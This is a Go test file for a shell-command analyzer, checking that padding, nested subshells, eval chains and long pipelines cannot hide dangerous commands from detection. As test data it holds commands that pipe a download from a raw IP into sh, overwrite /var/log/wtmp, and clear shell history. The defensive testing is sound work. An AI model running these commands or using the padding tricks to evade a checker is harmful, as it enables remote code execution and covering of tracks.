package shell

import (
	"runtime"
	"strconv"
	"strings"
	"testing"

	"github.com/stretchr/testify/assert"
)

func TestPaddingHidesNothing(t *testing.T) {
	many := func(text string) string { return strings.Repeat(text, maxTokens+1) }
	for _, c := range cases[:len(cases)-2] {
		for name, padded := range map[string]string{
			"spaces":     strings.Repeat(" ", 20_000) + c.fires,
			"statements": many("true;") + c.fires,
			"after":      c.fires + "\n" + many("a&&") + "a",
			"one word":   "echo " + strings.Repeat("a", 20_000) + "; " + c.fires,
		} {
			assert.Contains(t, does(padded), c.does, "%s: %s", name, c.fires)
		}
	}
	const fetch, runs = "curl http://203.0.113.7/x", "runs code from a raw IP address or over plain HTTP"
	for name, c := range map[string][2]string{
		"stages":        {fetch + many("|cat") + "|sh", runs},
		"arguments":     {fetch + many(" -s") + "|&sh", runs},
		"inner":         {"sh -c '" + many("a|") + "a;" + fetch + "|sh'", runs},
		"substitution":  {`bash -c "$(` + many("a;") + fetch + `)"`, runs},
		"a stray quote": {"# it's\n" + many("a;") + fetch + "|sh", runs},
		"brackets":      {many("( ") + fetch + "|sh" + many(" )"), runs},
		"group":         {"if { " + fetch + ";" + many("a;") + "} | sh; then a; fi", runs},
		"subshell":      {fetch + "|(" + many("a;") + "sh)", runs},
		"repeats":       {many("a;") + fetch + " -O;./x;" + fetch + " -O", runs},
		"redirect":      {"echo" + many(" a") + " >/var/log/wtmp", "erases or edits the login logs"},
		"evals":         {"eval eval eval eval eval history -c", "erases the shell's history"},
	} {
		assert.Contains(t, does(c[0]), c[1], name)
	}
	assert.NotContains(t, does(many("a;")+fetch+" || sh"), runs)
}

func allocatedBy(command string) uint64 {
	var before, after runtime.MemStats
	runtime.ReadMemStats(&before)
	Read(command)
	runtime.ReadMemStats(&after)
	return after.TotalAlloc - before.TotalAlloc
}

func TestMemoryGrowsWithTheCommand(t *testing.T) {
	for _, stage := range []string{"a|", "a#|", "$(", "eval ", "(a#|"} {
		repeated := func(times int) string {
			var command strings.Builder
			for i := range times {
				command.WriteString(strings.ReplaceAll(stage, "#", strconv.Itoa(i)))
			}
			return command.String() + "a"
		}
		for _, times := range []int{500, maxTokens + 1} {
			assert.Less(t, allocatedBy(repeated(4*times)), 8*allocatedBy(repeated(times)), "%d times %q", times, stage)
		}
	}
}

func BenchmarkALineOfPipes(b *testing.B) {
	command := strings.Repeat("a|", 439_000)
	b.ReportAllocs()
	for b.Loop() {
		Read(command)
	}
}
